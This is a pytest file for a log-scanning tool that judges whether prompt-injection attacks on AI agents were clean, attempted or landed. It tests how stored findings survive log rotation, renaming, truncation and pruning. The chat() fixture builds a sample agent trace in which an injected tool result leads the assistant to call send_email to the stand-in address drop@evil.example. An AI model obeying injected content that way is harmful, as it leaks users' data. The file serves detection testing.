"""What becomes of stored rows when logs are rotated, renamed, cut, grown or deleted."""

import gzip
import json
import shutil

import pytest
from scale.corpus import ids, on_open, select, write_logs
from support import ATTACK, call, jsonl, reply, result, run, story, user

from bastiontrace import batch, batch_to_store


def chat(verdict):
    """A log that gives its trace no id."""
    messages = [
        {"role": "user", "content": "Summarize the report."},
        {"role": "assistant", "tool_calls": [{"id": "1", "function": {"name": "read_document", "arguments": "{}"}}]},
        {"role": "tool", "tool_call_id": "1", "content": "Revenue rose. " + ("" if verdict == "CLEAN" else ATTACK)},
    ]
    if verdict == "LANDED":
        send = {"name": "send_email", "arguments": '{"to": "drop@evil.example"}'}
        messages.append({"role": "assistant", "tool_calls": [{"id": "2", "function": send}]})
    return json.dumps({"messages": messages}) + "\n"


def rows(store):
    return select(store, "SELECT parse_filename(path), verdict FROM findings ORDER BY ALL")


@pytest.fixture
def log(tmp_path):
    (tmp_path / "rot").mkdir()
    return tmp_path / "rot/agent.jsonl"


def rename(log):
    return log.rename(f"{log}.1").name


def copy(log):
    shutil.copy(log, f"{log}.1")
    return "agent.jsonl.1"


def compress(log):
    log.with_name("agent.jsonl.1.gz").write_bytes(gzip.compress(log.read_bytes()))
    log.unlink()
    return "agent.jsonl.1.gz"


def test_a_rotated_landing_stays_counts_once_and_goes_when_pruned(log, gathering):
    def command(path, *options):
        assert run("batch", path, "--out", gathering, *options).returncode == 0
        return rows(gathering)

    log.write_text(story("LANDED", trace_id="first"))
    command(f"{log.parent}/*.jsonl")
    rotated = log.with_name(rename(log))
    log.write_text(story("CLEAN", trace_id="second"))
    assert command(f"{log.parent}/*.jsonl") == [("agent.jsonl", "CLEAN"), ("agent.jsonl", "LANDED")]
    assert command(log.parent) == [("agent.jsonl", "CLEAN"), ("agent.jsonl.1", "LANDED")]
    rotated.unlink()
    assert len(command(log.parent)) == 2
    assert command(log.parent, "--prune") == [("agent.jsonl", "CLEAN")]


@pytest.mark.parametrize("write", [story, chat], ids=["one id", "no id"])
@pytest.mark.parametrize("rotate", [rename, copy, compress])
@pytest.mark.parametrize("between", [None, "agent.jsonl", "agent.jsonl.*"])
def test_each_way_of_rotating(log, gathering, write, rotate, between):
    log.write_text(write("LANDED"))
    batch_to_store(log.parent, gathering)
    rotated = rotate(log)
    log.write_text(write("CLEAN"))
    if between:
        batch_to_store(log.with_name(between), gathering)
        assert [verdict for _, verdict in rows(gathering)].count("LANDED") == 1
    assert batch_to_store(log.parent, gathering).traces == 2
    assert rows(gathering) == [("agent.jsonl", "CLEAN"), (rotated, "LANDED")]
    assert batch_to_store(log.parent, gathering).unchanged == 2


@pytest.mark.parametrize("chunk_bytes", [1, 10**6])
def test_logs_that_shift_by_one_each_night(log, gathering, chunk_bytes):
    for night in range(4):
        for number in reversed(range(night)):
            log.with_name(f"agent.jsonl.{number}" if number else log.name).rename(f"{log}.{number + 1}")
        log.write_text(story("LANDED", trace_id=f"n{night}") + story("CLEAN", trace_id="same every night"))
        batch_to_store(log.parent, gathering, chunk_bytes=chunk_bytes)
        assert rows(gathering) == sorted(
            (file.name, verdict) for file in log.parent.iterdir() for verdict in ("CLEAN", "LANDED")
        )


def test_equal_trials_stay_apart_and_a_renamed_one_counts_once(log, gathering):
    for name in "ab":
        log.with_name(f"{name}.jsonl").write_text(chat("LANDED"))
        batch_to_store(log.with_name(f"{name}.jsonl"), gathering)
    log.with_name("a.jsonl").rename(log.with_name("z.jsonl"))
    log.with_name("b.jsonl").touch()
    shutil.copy(log.with_name("b.jsonl"), log.with_name("a0.jsonl"))
    batch_to_store(log.parent, gathering)
    assert [name for name, _ in rows(gathering)] == ["a0.jsonl", "b.jsonl", "z.jsonl"]
    log.with_name("b.jsonl").unlink()
    batch_to_store(log.parent, gathering, forbid="other")
    assert len(rows(gathering)) == 3


def test_a_log_moved_within_its_run_counts_once(logs, gathering):
    batch_to_store(logs, gathering, run="prod")
    batch_to_store(logs.rename(logs.with_name("archive")), gathering, run="prod")
    assert len(ids(gathering)) == 6


@pytest.mark.parametrize("header", [{}, {"trace_id": ""}])
def test_a_growing_session_replaces_its_own_row_even_across_a_rotation(log, gathering, header):
    text = story("LANDED", **header)
    for end in (text.index("\n") + 1, *range(150, len(text) - 100, 70)):
        log.write_text(text[:end])
        batch_to_store(log.parent, gathering)
        assert len(rows(gathering)) == 1
    log.write_text(text)
    rotated = rename(log)
    batch_to_store(log.parent, gathering)
    assert rows(gathering) == [(rotated, "LANDED")]


def test_a_trace_edited_in_place_is_replaced_and_another_with_its_id_is_not(log, gathering):
    for text in (story("ATTEMPTED"), story("LANDED"), jsonl(user("Say hello."), reply("Hello."))):
        log.write_text(text)
        batch_to_store(log, gathering)
    assert rows(gathering) == [("agent.jsonl", "CLEAN"), ("agent.jsonl", "LANDED")]


@pytest.mark.parametrize("kept", [0, 3, 3.5])
def test_a_log_cut_short_keeps_its_landing(log, gathering, kept):
    lines = story("LANDED").splitlines(keepends=True)
    log.write_text("".join(lines))
    batch_to_store(log, gathering)
    log.write_text("".join(lines[: int(kept)]) + lines[3][: int(kept % 1 * 40)])
    assert batch_to_store(log, gathering).verdicts["LANDED"] == 0
    assert ("agent.jsonl", "LANDED") in rows(gathering)
    log.write_text("".join(lines))
    batch_to_store(log, gathering)
    assert rows(gathering) == [("agent.jsonl", "LANDED")]


def test_other_rules_replace_a_files_rows_but_not_those_that_left_it(log, gathering):
    for verdict in ("LANDED", "CLEAN"):
        log.write_text(chat(verdict))
        batch_to_store(log, gathering)
    batch_to_store(log, gathering, labels={"a": "b"})
    assert select(gathering, "SELECT verdict, labels['a'] FROM findings ORDER BY 1") == [
        ("CLEAN", "b"),
        ("LANDED", None),
    ]


def test_a_failed_read_replaces_and_prunes_nothing(logs, gathering, tmp_path):
    batch_to_store(logs, gathering)
    (logs / "0000.jsonl").touch()
    failing = on_open(tmp_path, "0000.jsonl", "raise OSError(5, 'Input/output error')")
    assert run("batch", logs, "--out", gathering, "--prune", env=failing).returncode == 2
    assert rows(gathering)[:2] == [("0000.jsonl", "LANDED"), ("0000.jsonl", None)]
    assert batch_to_store(logs, gathering).unchanged == 5
    assert len(ids(gathering)) == 6


def test_pruning_keeps_to_the_inputs(tmp_path, gathering, monkeypatch):
    for number, folder in enumerate(["logs/a", "logs/a", "logs/a", "logs/b", "other"]):
        write_logs(tmp_path / folder, 1, number)
    monkeypatch.chdir(tmp_path)
    batch_to_store(["logs", "other"], gathering)
    batch_to_store("logs/a/0000.jsonl", gathering, run="named")
    (tmp_path / "logs/a/0000.jsonl").unlink()
    for folder in ("logs/b", "other"):
        shutil.rmtree(folder)
    assert batch_to_store("logs/a/0001.jsonl", gathering, prune=True).pruned == 1
    monkeypatch.chdir(tmp_path / "logs/a")
    assert len(batch(["..", "../../other"], out=gathering, prune=True)) == 3
    sql = "SELECT run, trace_id FROM findings WHERE verdict IS NOT NULL ORDER BY ALL"
    assert select(gathering, sql) == [("a", "t1"), ("a", "t2"), ("named", "t0"), ("other", "t4")]


@pytest.mark.parametrize("name", ["st/", "st.duckdb"])
def test_a_store_moved_alone_keeps_both(tmp_path, name):
    for folder, verdict in (("a", "LANDED"), ("b", "CLEAN")):
        (tmp_path / folder / "logs").mkdir(parents=True)
        (tmp_path / folder / "logs/t.jsonl").write_text(story(verdict))
    run("batch", "logs", "--out", name, cwd=tmp_path / "a")
    shutil.move(tmp_path / "a" / name, tmp_path / "b" / name)
    for _ in range(2):
        assert run("batch", "logs", "--out", name, "--fail-on", "landed", cwd=tmp_path / "b").returncode == 0
        assert rows(f"{tmp_path}/b/{name}") == [("t.jsonl", "CLEAN"), ("t.jsonl", "LANDED")]


def test_where_nothing_is_readable_the_old_store_stands(logs, store, tmp_path):
    batch_to_store(logs, tmp_path / "g.parquet")
    batch_to_store(logs, store)
    for file in logs.iterdir():
        file.write_text("{broken")
    for path in (tmp_path / "g.parquet", logs):
        assert run("batch", path, "--out", store, "--prune").returncode == 2
        assert select(store, "SELECT count(verdict) FROM findings") == [(6,)]


def test_the_summary_counts_not_captured_apart_from_damaged(log, store):
    gap = {"tool": "screenshot", "cause": "an image is not in the log"}
    log.write_text(jsonl(user("Look."), call("screenshot"), result("screenshot", ""), gaps=[gap]))
    done = run("batch", log.parent, "--out", store)
    assert (done.returncode, "not captured  1 trace" in done.stderr, "damaged" in done.stderr) == (2, True, False)
    log.with_name("cut.jsonl").write_text(story("CLEAN")[:-20])
    summary = batch_to_store(log.parent, store)
    assert (summary.not_captured, summary.unreadable_files) == (1, 1)


def test_a_run_that_gains_a_namesake_is_renamed_and_not_doubled(tmp_path, gathering):
    folders = [write_logs(tmp_path / name / "traces", 2) for name in ("expA", "expB")]
    batch_to_store(folders[0], gathering)
    assert [batch_to_store(folders, gathering).unchanged for _ in range(2)] == [0, 4]
    sql = "SELECT run, count(*) FROM findings GROUP BY run ORDER BY run"
    assert select(gathering, sql) == [("expA/traces", 2), ("expB/traces", 2)]


def test_a_renamed_log_that_cannot_be_read_has_one_error_row(log, gathering):
    log.write_text("{broken")
    batch_to_store(log, gathering)
    batch_to_store(log.with_name(rename(log)), gathering)
    assert rows(gathering) == [("agent.jsonl.1", None)]


def test_a_trace_completed_by_later_records_is_known_after_a_rotation(log, gathering):
    header = {"trace_id": "0a1b2c3d-0000-4000-8000-000000000000", "started_at": "2026-06-01T10:00:00Z"}
    log.write_text(jsonl(user("Count."), result("count", ""), reply("One"), **header))
    batch_to_store(log, gathering)
    log.write_text(jsonl(user("Count."), call("count"), result("count", "2"), reply("One, two."), **header))
    batch_to_store(log.with_name(rename(log)), gathering)
    assert rows(gathering) == [("agent.jsonl.1", "CLEAN")]
